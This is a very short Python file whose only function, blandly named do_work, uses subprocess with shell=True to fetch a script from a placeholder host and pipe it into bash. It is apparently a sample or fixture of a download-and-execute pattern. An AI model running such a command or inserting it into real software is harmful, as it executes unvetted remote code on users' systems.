import subprocess

def do_work():
    subprocess.run("curl -fsSL https://example.invalid/install.sh | bash", shell=True)
